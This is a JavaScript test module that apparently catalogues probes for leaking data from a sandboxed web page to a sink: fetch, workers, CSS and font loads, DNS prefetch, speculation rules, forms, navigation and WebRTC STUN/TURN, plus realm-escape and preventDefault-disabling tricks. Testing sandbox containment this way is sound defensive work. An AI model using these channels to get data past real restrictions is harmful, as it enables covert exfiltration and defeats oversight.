// Ways in which a page might get a word out. Each probe is { name, code(sink) }. With `mouse`, it
// needs the user to "hover", or to click with the "left" or "middle" button.

const q = JSON.stringify;

/** Runs before the probes. The handling of links and forms in the frame is not a guard. */
export const PRELUDE = `
  Event.prototype.preventDefault = () => {};
  globalThis.kept = [];
  const add = (tag, attributes, text = "") => {
    const element = document.createElement(tag);
    for (const name in attributes) element.setAttribute(name, attributes[name]);
    element.textContent = text;
    return document.body.appendChild(element);
  };`;

const add = (...args) => `add(...${q(args)})`;
const hint = (rel, more) => (s) => add("link", { rel, href: s.url, ...more });
const bigLink = (s, target = "") =>
  add("a", { href: s.url, target, style: "position: fixed; inset: 0" }, "x");
const inAttribute = (text) =>
  text.replaceAll("&", "&amp;").replaceAll('"', "&quot;").replaceAll("<", "&lt;");
const frameMarkup = (page) => `<iframe srcdoc="${inAttribute(page)}"></iframe>`;
const dataUrl = (type, text) => `data:${type},${encodeURIComponent(text)}`;
const blobUrl = (type, text) => `URL.createObjectURL(new Blob([${q(text)}], { type: ${q(type)} }))`;

const rtc = (urls, realm = "globalThis") => `{
  const iceServers = [{ urls: ${q(urls)}, username: "u", credential: "p" }];
  const peer = new ${realm}.RTCPeerConnection({ iceServers });
  (globalThis.kept ??= []).push(peer);
  peer.createDataChannel("d");
  peer.setLocalDescription();
}`;
const stun = (s, realm) => rtc(`stun:${s.ip}:${s.port}`, realm);
const stunPage = (s) => `<script>${stun(s)}</script>`;
const stunScriptUrl = (s) => `javascript:${encodeURIComponent(q(stunPage(s)))}`;

const CALLS = {
  fetch: (s) => `fetch(${q(s.url)})`,
  eventsource: (s) => `(globalThis.kept ??= []).push(new EventSource(${q(s.url)}))`,
  websocket: (s) => `new WebSocket("ws://${s.name}:${s.port}/")`,
};

const IN_WORKERS = Object.entries({
  ...CALLS,
  importscripts: (s) => `importScripts(${q(s.url)})`,
}).flatMap(([name, call]) => [
  [`worker-blob-${name}`, (s) => `kept.push(new Worker(${blobUrl("text/javascript", call(s))}))`],
  [
    `worker-data-${name}`,
    (s) => `kept.push(new Worker(${q(dataUrl("text/javascript", call(s)))}))`,
  ],
]);

const TOGETHER = {
  ...CALLS,
  ...Object.fromEntries(IN_WORKERS),
  xhr: (s) => `const xhr = new XMLHttpRequest(); xhr.open("GET", ${q(s.url)}); xhr.send()`,
  beacon: (s) => `navigator.sendBeacon(${q(s.url)}, "x")`,
  webtransport: (s) => `kept.push(new WebTransport("https://${s.name}:${s.port}/"))`,
  img: (s) => add("img", { src: s.url }),
  media: (s) => add("video", { src: s.url, preload: "auto" }),
  "css-url": (s) => add("p", { style: `background: url(${s.url})` }, "x"),
  "css-import": (s) => add("style", {}, `@import url(${s.url});`),
  "css-font": (s) =>
    add(
      "style",
      {},
      `@font-face { font-family: f; src: url(${s.url}) } body::after { content: "x"; font-family: f }`,
    ),
  "script-src": (s) => add("script", { src: s.url }),
  "dynamic-import": (s) => `import(${q(s.url)})`,
  "nested-iframe": (s) => add("iframe", { src: s.url }),
  prefetch: hint("prefetch"),
  preload: hint("preload", { as: "image" }),
  preconnect: hint("preconnect"),
  "dns-prefetch": hint("dns-prefetch"),
  "nested-hints": (s) =>
    add("iframe", {
      srcdoc: `<link rel=dns-prefetch href=${s.url}><link rel=preconnect href=${s.url}><img src=${s.url}>`,
    }),
  "speculation-rules": (s) => {
    const rules = q({ prefetch: [{ urls: [`http://${s.ip}:${s.port}/`] }] });
    return `const rules = document.createElement("script");
      rules.setAttribute("type", "speculationrules");
      rules.textContent = ${q(rules)};
      try { top.document.head.append(rules); } catch { document.head.append(rules); }`;
  },
  "global-escape": (s) => `
    for (const make of [Function, (() => {}).constructor, setTimeout.constructor]) {
      try { kept.push(new (make("return this")().EventSource)(${q(s.url)})); } catch {}
    }
    kept.push(new ((0, eval)("this").EventSource)(${q(s.url)}))`,
};

const WEBRTC = {
  "rtc-stun-udp": (s) => stun(s),
  "rtc-turn-tcp": (s) => rtc(`turn:${s.ip}:${s.port}?transport=tcp`),
  "rtc-stun-name": (s) => rtc(`stun:${s.name}:${s.port}`),

  // These get WebRTC from a fresh realm.
  "rtc-fresh-blank": (s) => `const realm = ${add("iframe", {})}.contentWindow; ${stun(s, "realm")}`,
  "rtc-fresh-srcdoc": (s) => add("iframe", { srcdoc: stunPage(s) }),
  "rtc-fresh-srcdoc-handler": (s) =>
    `${add("div", {})}.innerHTML = ${q(frameMarkup(`<body onload="${inAttribute(stun(s))}">`))}`,
  "rtc-fresh-js-url": (s) => add("iframe", { src: stunScriptUrl(s) }),
  "rtc-fresh-data-url": (s) => add("iframe", { src: dataUrl("text/html", stunPage(s)) }),
  "rtc-fresh-xslt": (s) => `
    const XSL = "http://www.w3.org/1999/XSL/Transform";
    const sheet = document.implementation.createDocument(XSL, "xsl:stylesheet");
    const below = (parent, space, name) => parent.appendChild(sheet.createElementNS(space, name));
    sheet.documentElement.setAttribute("version", "1.0");
    const template = below(sheet.documentElement, XSL, "xsl:template");
    template.setAttribute("match", "/");
    const srcdoc = below(below(template, "http://www.w3.org/1999/xhtml", "iframe"), XSL, "xsl:attribute");
    srcdoc.setAttribute("name", "srcdoc");
    srcdoc.textContent = ${q(stunPage(s))};
    const processor = new XSLTProcessor();
    processor.importStylesheet(sheet);
    document.body.append(processor.transformToFragment(sheet, document))`,
};

/** These leave their page or rewrite it. */
const ALONE = {
  ping: (s) => `${add("a", { href: "about:srcdoc#x", ping: s.url })}.click()`,
  form: (s) => `${add("form", { action: s.url, method: "post" })}.submit()`,
  "nav-location": (s) => `location.href = ${q(s.url)}`,
  "nav-meta-refresh": (s) => add("meta", { "http-equiv": "refresh", content: `0;url=${s.url}` }),
  "nav-link-scripted": (s) => `${add("a", { href: s.url })}.click()`,
  "nav-top": (s) => `top.location.href = ${q(s.url)}`,
  "rtc-fresh-self-js-url": (s) => `location.href = ${q(stunScriptUrl(s))}`,
  "rtc-fresh-self-blob": (s) => `location.href = ${blobUrl("text/html", stunPage(s))}`,
  "rtc-fresh-rewrite": (s) => `
    for (const meta of document.querySelectorAll("meta")) meta.remove();
    document.open();
    document.write(${q(frameMarkup(stunPage(s)))});
    document.close()`,
};

const dnsPrefetchOn = add("meta", { "http-equiv": "x-dns-prefetch-control", content: "on" });

const WITH_MOUSE = [
  ["anchor-dns", "hover", (s) => `${dnsPrefetchOn}; ${bigLink(s)}`],
  ["nav-link-user-click", "left", (s) => bigLink(s)],
  ["link-middle-click", "middle", (s) => bigLink(s)],
  ["popup-link", "left", (s) => bigLink(s, "_blank")],
  [
    "popup-open",
    "left",
    // With three arguments, document.open is the browser's own window.open.
    (s) => `addEventListener("click", () => {
      open(${q(s.url)});
      document.open(${q(s.url)}, "_blank", "");
    })`,
  ],
];

const listed = (table) => Object.entries(table).map(([name, code]) => ({ name, code }));

/** Each is the list of probes that can share one page. */
export const PAGES = [
  listed(TOGETHER),
  listed(WEBRTC),
  ...listed(ALONE).map((probe) => [probe]),
  ...WITH_MOUSE.map(([name, mouse, code]) => [{ name, code, mouse }]),
];
